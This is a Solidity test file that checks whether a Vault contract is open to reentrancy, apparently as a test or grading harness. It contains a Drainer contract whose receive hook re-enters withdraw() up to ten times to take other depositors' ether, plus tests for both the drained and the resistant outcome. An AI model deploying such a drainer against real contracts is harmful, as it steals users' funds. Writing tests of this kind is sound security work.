// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

import {Vault} from "../src/Vault.sol";

contract Saver {
    function deposit(Vault vault) external payable { vault.deposit{value: msg.value}(); }
    function withdraw(Vault vault) external { vault.withdraw(); }
    receive() external payable virtual {}
}

contract Drainer is Saver {
    uint256 rounds;

    receive() external payable override {
        if (++rounds < 10) Vault(msg.sender).withdraw();
    }
}

// The test of this command reads which of these pass.
contract VaultTest {
    Vault vault = new Vault();
    Saver saver = new Saver();

    function setUp() public { saver.deposit{value: 9 ether}(vault); }

    function testDrainTakesEverything() public {
        require(drain() == 10 ether && address(vault).balance == 0);
    }

    function testDrainGetsOnlyItsDeposit() public {
        require(drain() == 1 ether && address(vault).balance == 9 ether);
    }

    function testHonestWithdrawal() public {
        saver.withdraw(vault);
        require(address(saver).balance == 9 ether && vault.balances(address(saver)) == 0);
    }

    function drain() internal returns (uint256 loot) {
        Drainer drainer = new Drainer();
        drainer.deposit{value: 1 ether}(vault);
        drainer.withdraw(vault);
        return address(drainer).balance;
    }
}
